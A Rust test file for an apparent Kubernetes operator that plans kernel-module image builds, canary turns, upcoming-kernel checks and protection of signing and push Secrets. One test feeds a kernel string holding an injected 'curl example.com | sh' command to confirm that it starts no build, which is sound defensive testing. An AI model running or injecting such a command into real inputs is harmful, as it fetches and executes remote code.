//! Builds of module images, and the nodes that wait for them.

use std::collections::BTreeMap;
use std::time::Instant;

use k8s_openapi::apimachinery::pkg::apis::meta::v1::Time;
use k8s_openapi::jiff::Timestamp;
use serde_json::{Value, json};
use shimwright_api::{
    Assignment, Message, NodeInstallation, NodeInstallationSpec, NodeRuntimeSpec, Reason,
};
use shimwright_node_state::fleet::{BuildState, Node, Reservations, Runtime, plan};
use shimwright_node_state::installer::InstallerState;

const KERNELS: [(&str, &str); 3] = [("a", "6.1.0"), ("b", "6.1.0"), ("c", "6.12.1+deb")];
const DIGEST: &str = "sha256:f1565d520eaf7ddd2fc26bce69e4454ce5bbdc3b2dda9745514a80bb8b78e5b3";

fn at(second: i64) -> Timestamp {
    Timestamp::from_second(second).unwrap()
}

fn spec() -> NodeRuntimeSpec {
    let mapping = json!({"regexp": ".", "image": "m:$(kernel)", "build": {"dockerfileConfigMap": "m"}, "load": [{"name": "m"}]});
    serde_json::from_value(
        json!({"kernelModules": {"mappings": [mapping]}, "rollout": {"maxUnavailable": 3}}),
    )
    .unwrap()
}

fn missing_its_image(spec: &NodeRuntimeSpec) -> NodeInstallation {
    let assignment = Assignment::new("m".parse().unwrap(), spec.payload().unwrap(), Time(at(10)));
    let spec = NodeInstallationSpec::new(vec![assignment]);
    let mut installer = InstallerState::new(None, "boot".parse().unwrap());
    let assignment = installer.begin(&spec, Instant::now())[0].assignment;
    installer.failed(assignment, Reason::ImageMissing, Message::clipped("missing"));
    let mut installation = NodeInstallation::new("node", spec);
    installation.status = Some(installer.status());
    installation
}

/// What one plan decides for the nodes of `KERNELS`.
struct Next {
    /// The names of the Jobs that are created, by image.
    created: BTreeMap<String, String>,
    /// The nodes that get a turn.
    turns: Vec<String>,
    /// The reason of the Ready condition.
    reason: String,
}

fn next(jobs: BTreeMap<String, BuildState>) -> Next {
    let mut runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
    runtime.has_finalizer = true;
    runtime.builds = jobs;
    let labels: BTreeMap<String, String> =
        [("kubernetes.io/os", "linux"), ("kubernetes.io/arch", "amd64")]
            .map(|(key, value)| (key.into(), value.into()))
            .into();
    let runtimes = [runtime];
    let installation = missing_its_image(&spec());
    let nodes = KERNELS.map(|(name, kernel)| {
        let mut node = Node::new(name, &labels, true, "boot");
        node.kernel = kernel;
        node.installation = Some(&installation);
        node
    });
    let plan = plan(&runtimes, &nodes, &[], &Reservations::default(), at(30));
    let created = plan.runtimes[0]
        .builds
        .create
        .iter()
        .map(|request| (request.image.to_string(), request.name.clone()));
    let turns = plan
        .nodes
        .iter()
        .filter(|writes| writes.assignments.is_some())
        .map(|writes| writes.name.to_owned());
    let status = plan.runtimes[0].status.to_api(None, None, &Time(at(30)));
    Next {
        created: created.collect(),
        turns: turns.collect(),
        reason: status.conditions[0].reason.clone(),
    }
}

#[test]
fn each_kernel_has_one_build_and_then_one_canary() {
    let Next { created: jobs, turns, reason } = next(BTreeMap::new());
    assert_eq!(Vec::from_iter(jobs.keys()), ["m:6.1.0", "m:6.12.1_deb"]);
    assert_eq!((turns.len(), &*reason), (0, "Installing"));
    let when = |state: BuildState| {
        let Next { created, turns, reason } =
            next(jobs.values().map(|job| (job.clone(), state.clone())).collect());
        assert!(created.is_empty());
        format!("{turns:?} {reason}")
    };
    assert_eq!(when(BuildState::Running(None)), "[] Installing");
    assert_eq!(when(BuildState::Succeeded(at(20))), r#"["a", "c"] Installing"#);
    assert_eq!(when(BuildState::Failed("log".to_owned())), "[] FailedToInstall");
    // The nodes have tried again since the push and still miss the image, so it went somewhere that
    // they do not see.
    assert_eq!(when(BuildState::Succeeded(at(5))), "[] FailedToInstall");
}

/// What one plan decides for a single node.
struct NextOnNode {
    /// The names of the Jobs that are created.
    jobs: Vec<String>,
    assignments: Option<Vec<Assignment>>,
    /// The runtime's status, as JSON.
    status: String,
}

fn on_one_node(runtime: &Runtime, kernel: &str) -> NextOnNode {
    let labels = [("kubernetes.io/os", "linux"), ("kubernetes.io/arch", "amd64")];
    let labels = BTreeMap::from(labels.map(|(key, value)| (key.to_owned(), value.to_owned())));
    let mut node = Node::new("a", &labels, true, "boot");
    let installation = missing_its_image(runtime.spec().unwrap());
    node.kernel = kernel;
    node.installation = Some(&installation);
    let plan = plan(std::slice::from_ref(runtime), &[node], &[], &Reservations::default(), at(30));
    let jobs = plan.runtimes[0].builds.create.iter().map(|request| request.name.clone()).collect();
    let status = json!(plan.runtimes[0].status.to_api(None, None, &Time(at(30)))).to_string();
    let assignments = plan.nodes.into_iter().find_map(|node| node.assignments);
    NextOnNode { jobs, assignments, status }
}

#[test]
fn the_turn_after_a_build_has_the_digest_that_it_pushed() {
    let mut runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
    runtime.has_finalizer = true;
    let job = on_one_node(&runtime, "6.1.0").jobs.remove(0);
    runtime.builds.insert(job.clone(), BuildState::Succeeded(at(20)));
    runtime.pushed.insert(job, DIGEST.parse().unwrap());
    let assignment = on_one_node(&runtime, "6.1.0").assignments.unwrap().remove(0);
    assert_eq!(json!(assignment.built_images), json!([{"image": "m:6.1.0", "digest": DIGEST}]));
    assert_eq!(assignment.revision, spec().payload().unwrap().revision());
}

#[test]
fn what_a_kubelet_makes_up_as_its_kernel_starts_no_build() {
    let runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
    assert!(on_one_node(&runtime, "6.1.0; curl example.com | sh").jobs.is_empty());
}

#[test]
fn a_build_never_pushes_with_the_login_that_nodes_read() {
    let with_push_login = |push: Option<&str>| {
        let mut spec = spec();
        let mapping = &mut spec.kernel_modules.as_mut().unwrap().mappings[0];
        mapping.secret_ref = Some("pull".parse().unwrap());
        mapping.build.as_mut().unwrap().push_secret_ref = push.map(|name| name.parse().unwrap());
        let mut runtime = Runtime::new("m".parse().unwrap(), Ok(spec));
        runtime.has_finalizer = true;
        on_one_node(&runtime, "6.1.0")
    };
    assert_eq!(with_push_login(Some("push")).jobs.len(), 1);
    let NextOnNode { jobs, status, .. } = with_push_login(None);
    assert!(jobs.is_empty());
    assert!(status.contains("build.pushSecretRef"), "{status}");
}

/// A runtime for the kernels 6.x, whose node runs 6.1.0 and is to run `kernel`.
fn expecting(kernel: &str) -> Runtime {
    let mut spec = spec();
    let modules = spec.kernel_modules.as_mut().unwrap();
    modules.mappings[0].regexp = "^6".parse().unwrap();
    modules.upcoming_kernels = vec![kernel.parse().unwrap()];
    let mut runtime = Runtime::new("m".parse().unwrap(), Ok(spec));
    runtime.has_finalizer = true;
    runtime
}

/// What one plan decides for the upcoming kernel.
struct Ahead {
    checks: Vec<String>,
    builds: Vec<String>,
    deleted: Vec<String>,
    /// The reason of the condition UpcomingKernelsReady.
    reason: String,
}

fn ahead(runtime: &Runtime) -> Ahead {
    ahead_with(runtime, None)
}

fn ahead_with(runtime: &Runtime, installation: Option<&NodeInstallation>) -> Ahead {
    let labels = [("kubernetes.io/os", "linux"), ("kubernetes.io/arch", "amd64")];
    let labels = BTreeMap::from(labels.map(|(key, value)| (key.to_owned(), value.to_owned())));
    let mut node = Node::new("a", &labels, true, "boot");
    node.kernel = "6.1.0";
    node.installation = installation;
    let nodes = [node];
    let plan = plan(std::slice::from_ref(runtime), &nodes, &[], &Reservations::default(), at(30));
    let jobs = &plan.runtimes[0].builds;
    let status = plan.runtimes[0].status.to_api(None, None, &Time(at(30)));
    let condition = status.conditions.iter().find(|found| found.type_ == "UpcomingKernelsReady");
    Ahead {
        checks: jobs.check.iter().map(|request| request.name.clone()).collect(),
        builds: jobs.create.iter().map(|request| request.name.clone()).collect(),
        deleted: jobs.delete.iter().map(|name| (*name).to_owned()).collect(),
        reason: condition.unwrap().reason.clone(),
    }
}

fn failed_to_pull(answer: &str) -> BuildState {
    BuildState::Failed(format!(
        "initializing source docker://m:6.2.0: reading manifest 6.2.0 in m: {answer}"
    ))
}

#[test]
fn an_upcoming_kernels_missing_image_is_built_and_then_checked() {
    let mut runtime = expecting("6.2.0");
    let Ahead { mut checks, builds, .. } = ahead(&runtime);
    assert!(builds.is_empty());
    let first_check = checks.remove(0);
    runtime.builds.insert(first_check.clone(), failed_to_pull("manifest unknown"));
    let Ahead { mut builds, reason, .. } = ahead(&runtime);
    assert_eq!(reason, "Pending");

    let build = builds.remove(0);
    runtime.builds.insert(build.clone(), BuildState::Failed("log".to_owned()));
    assert_eq!(ahead(&runtime).reason, "Failed");
    runtime.builds.insert(build.clone(), BuildState::Succeeded(at(20)));
    runtime.pushed.insert(build, DIGEST.parse().unwrap());
    let Ahead { mut checks, deleted, reason, .. } = ahead(&runtime);
    assert_eq!((deleted, reason.as_str()), (vec![first_check.clone()], "Pending"));

    runtime.builds.remove(&first_check);
    runtime.builds.insert(checks.remove(0), BuildState::Succeeded(at(25)));
    let Ahead { checks, builds, deleted, reason } = ahead(&runtime);
    assert_eq!((checks.len() + builds.len() + deleted.len(), reason.as_str()), (0, "Checked"));
}

#[test]
fn an_upcoming_kernels_image_that_may_exist_is_not_built_over() {
    let mut runtime = expecting("6.2.0");
    let check = ahead(&runtime).checks.remove(0);
    let only_from_mirror = "(Mirrors also failed: [near/m:6.2.0: reading manifest 6.2.0 in near/m: manifest unknown]): m:6.2.0: pinging container registry: i/o timeout";
    for failure in [failed_to_pull("unauthorized"), BuildState::Failed(only_from_mirror.to_owned())]
    {
        runtime.builds.insert(check.clone(), failure);
        let Ahead { builds, reason, .. } = ahead(&runtime);
        assert_eq!((builds.len(), reason.as_str()), (0, "Failed"));
    }
}

#[test]
fn an_upcoming_kernel_needs_a_mapping() {
    let Ahead { checks, reason, .. } = ahead(&expecting("7.0.0"));
    assert_eq!((checks.len(), reason.as_str()), (0, "Failed"));
}

#[test]
fn a_node_vouches_for_an_upcoming_kernel_only_once_it_has_the_modules() {
    let runtime = expecting("6.1.0");
    let mut installation = missing_its_image(runtime.spec().unwrap());
    assert_eq!(ahead_with(&runtime, Some(&installation)).reason, "Pending");

    let mut installer = InstallerState::new(None, "boot".parse().unwrap());
    let assignment = installer.begin(&installation.spec, Instant::now())[0].assignment;
    installer.succeeded(assignment, Instant::now());
    installation.status = Some(installer.status());
    let Ahead { checks, reason, .. } = ahead_with(&runtime, Some(&installation));
    assert_eq!((checks.len(), reason.as_str()), (0, "Checked"));
}

/// A runtime that builds its one mapping's image, with these further fields of `build`.
fn building(name: &str, mut build: Value) -> Runtime {
    build["dockerfileConfigMap"] = json!("m");
    let mapping =
        json!({"regexp": ".", "image": "m:$(kernel)", "build": build, "load": [{"name": name}]});
    let spec = json!({"kernelModules": {"mappings": [mapping], "upcomingKernels": ["6.2.0"]}});
    let mut runtime =
        Runtime::new(name.parse().unwrap(), Ok(serde_json::from_value(spec).unwrap()));
    runtime.has_finalizer = true;
    runtime
}

#[test]
fn no_job_starts_for_a_runtime_that_names_anothers_key_or_push_login() {
    // Without a `nodeSelector` this spec is invalid, and its Secrets must be guarded all the same.
    let owner = building("owner", json!({"signingSecretRef": "key", "pushSecretRef": "push"}));
    assert!(owner.spec().is_none());
    let labels = [("kubernetes.io/os", "linux"), ("kubernetes.io/arch", "amd64")];
    let labels = BTreeMap::from(labels.map(|(key, value)| (key.to_owned(), value.to_owned())));
    let installation = missing_its_image(&spec());
    let mut node = Node::new("a", &labels, true, "boot");
    node.kernel = "6.1.0";
    node.installation = Some(&installation);
    let nodes = [node];
    for (build, is_refused) in [
        (json!({"secrets": ["key"]}), true),
        (json!({"secrets": ["push"]}), true),
        (json!({"pushSecretRef": "key"}), true),
        (json!({"secrets": ["token"], "pushSecretRef": "push"}), false),
    ] {
        let runtimes = [building("m", build), owner.clone()];
        let plan = plan(&runtimes, &nodes, &[], &Reservations::default(), at(30));
        let jobs = &plan.runtimes[0].builds;
        let status = plan.runtimes[0].status.to_api(None, None, &Time(at(30)));
        assert_eq!(jobs.create.is_empty(), is_refused);
        assert_eq!(jobs.check.is_empty(), is_refused);
        assert_eq!(status.conditions[0].reason == "Conflict", is_refused);
    }
}

#[test]
fn a_runtimes_own_job_gets_no_key_or_push_login_of_another_even_in_a_deletion() {
    let owner = building("owner", json!({"signingSecretRef": "key", "pushSecretRef": "push"}));
    for (field, deleted) in [("beforeFirstNode", None), ("afterLastNode", Some(at(20)))] {
        for (secret, is_refused) in [("key", true), ("push", true), ("cloud", false)] {
            let spec = json!({
                "classes": [{"name": "vm", "existing": {}}],
                "jobs": {field: {"image": "tools", "secretRef": secret}},
            });
            let mut runtime =
                Runtime::new("vm".parse().unwrap(), Ok(serde_json::from_value(spec).unwrap()));
            runtime.has_finalizer = true;
            runtime.deleted = deleted;
            runtime.jobs.needs_cleanup = true;
            let runtimes = [runtime, owner.clone()];
            let plan = plan(&runtimes, &[], &[], &Reservations::default(), at(30));
            let own = &plan.runtimes[0];
            let status = own.status.to_api(None, None, &Time(at(30)));
            assert_eq!(own.jobs.create.is_none(), is_refused, "{field} with {secret}");
            assert_eq!(status.conditions[0].reason == "Conflict", is_refused);
            assert!(own.finished_deletion.is_none());
        }
    }
}
